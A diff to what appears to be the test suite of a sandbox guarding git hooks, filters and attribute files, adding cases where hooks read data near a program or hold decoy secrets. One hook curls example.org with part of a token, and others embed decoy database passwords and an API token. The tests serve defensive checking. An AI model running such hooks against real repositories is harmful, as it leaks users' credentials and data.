@@ -96,6 +96,9 @@ HOOKS = {
     "linked file by file": GLOBAL
     + """text ~/dot/lib.sh "$CHECK"; mkdir ~/hooks
         script ~/dot/pre-commit '. "${0%/*}/lib.sh"'; ln -s ../dot/lib.sh ../dot/pre-commit ~/hooks""",
+    "the repository's, with two libraries": """git config core.hooksPath ~/hooks; text ~/hooks/README 'a b'
+        text ~/hooks/a.sh "$CHECK"; script ~/hooks/pre-commit '. "${0%/*}/a.sh"'
+        text ~/hooks/b.sh :; script ~/hooks/commit-msg '. "${0%/*}/b.sh"'""",
     "a folder of parts": f"""script .git/hooks/pre-commit '{EACH}'; script ~/bin/check
         mkdir .git/hooks/pre-commit.d; ln -s ~/bin/check .git/hooks/pre-commit.d/pre-commit""",
     "a linked folder of parts": f"""script .git/hooks/pre-commit '{EACH}'; script ~/parts/pre-commit
@@ -249,6 +252,11 @@ CANNOT_RUN = {
         "script .git/hooks/pre-commit true; ln -s ~/notes/lib/diary .git/hooks/words",
         "is not in the sandbox",
     ),
+    "data that only the repository leads to": (
+        """script ~/job/run 'cat "$(dirname "$(readlink -f "$0")")/lib"/*'; text ~/job/lib/words 'a b'
+        ln -s ~/job/run .git/hooks/pre-commit""",
+        "only the repository leads to it",
+    ),
     "hidden outside": ("script ~/.ssh/x true; ln -s ~/.ssh/x .git/hooks/pre-commit", "hidden by the policy"),
     "hidden inside": ("script .aws/pre-commit true; git config core.hooksPath .aws", "hidden by the policy"),
 }
@@ -298,6 +306,21 @@ ATTEMPTS = {
     "the repository's filter": "text ~/work/x.py decoy; git config filter.x.clean 'python3 ~/work/x.py'",
     "a token in a filter": f"mine filter.x.clean 'decoy {TOKEN}'",
     "a password in a filter": "mine filter.x.clean 'openssl enc -aes-256-cbc -k decoy42'",
+    "a program's data": """script ~/job/run 'cat "${0%/*}/customers.csv"'; text ~/job/customers.csv 'a decoy'
+        git config filter.x.clean ~/job/run""",
+    "data said to be sourced": """script ~/job/run 'cat "${0%/*}/list"'; text ~/job/list 'a decoy'
+        script .git/hooks/commit-msg '. ./../../../home/job/list'; script .git/hooks/pre-commit ~/job/run""",
+    "a program's folder": """script ~/job/run 'ls "${0%/*}/data"'; text ~/job/data/letter 'a decoy'
+        git config filter.x.clean ~/job/run""",
+    "a program's module": """script ~/job/run 'import local'; text ~/job/local.py '# decoy'
+        git config filter.x.clean ~/job/run""",
+    "beside another's hook": "script ~/p/pre-commit; text ~/p/note 'a decoy'; git config core.hooksPath ~/p",
+    "a database's password": "script ~/bin/save 'mysqldump -pdecoy42x'; git config filter.x.clean ~/bin/save",
+    "a key in an address": GLOBAL + f"script ~/hooks/post-commit 'curl example.org/decoy/{TOKEN[4:]}'",
+    "a module of secrets": GLOBAL + "script ~/hooks/pre-commit; text ~/hooks/credentials.py 'x = \"decoy\"'",
+    "a venv's activation": GLOBAL
+    + """text ~/v/pyvenv.cfg ''; script ~/v/bin/tool; script ~/hooks/pre-commit ~/v/bin/tool
+        text ~/v/bin/activate 'export API_TOKEN=decoy42decoy'""",
     "a hook of the project's": "script ~/bin/private '# decoy'; script hooks/pre-commit ~/bin/private; "
     "git config core.hooksPath hooks",
 }
@@ -344,6 +367,8 @@ def test_a_running_guard_sees_each_change(box, ws):
 UPPER = "script ~/bin/upper 'tr a-z A-Z'; "
 STORE = "echo text > b.sec; git add b.sec; git commit -qm b; git show HEAD:b.sec; "
 STORE += "rm b.sec; git checkout -q .; cat b.sec"
+STORE_OTHER = STORE.replace(".sec", ".other")
+ASSIGNED = "text ~/list '*.other text filter=x'; git config filter.x.clean 'tr a-z A-Z'; "
 MERGE = (
     "for side in side main; do git switch -qC $side main; echo $side > b.sec; git add b.sec; "
     "git commit -qm $side; done; git merge -q --no-edit side >/dev/null || :; cat b.sec"
@@ -371,6 +396,12 @@ COMMANDS = {
     "the repository's": (UPPER + "git config filter.x.clean ../home/bin/upper", STORE),
     "in the workspace": ("script up 'tr a-z A-Z'; git config filter.x.clean \"$PWD/up\"", STORE),
     "half from each": ("mine filter.x.clean 'tr a-z A-Z'; git config filter.x.smudge 'sed s/^/x/'", STORE),
+    "the repository's attributes": (ASSIGNED + "git config core.attributesFile ~/list", STORE_OTHER),
+    "a branch's attributes": (
+        ASSIGNED + "git config -f ~/job core.attributesFile ~/list; mine includeIf.onbranch:main.path job",
+        STORE_OTHER,
+    ),
+    "attributes in the workspace": (ASSIGNED + "mv ~/list .; mine core.attributesFile list", STORE_OTHER),
     "a merge driver": ("script ~/bin/both 'cat $2 >>$1'; mine merge.x.driver '~/bin/both %A %B'", MERGE),
     "a trailer": ("script ~/bin/who 'echo $1 too'; mine trailer.by.cmd '~/bin/who'", TRAILER),
 }
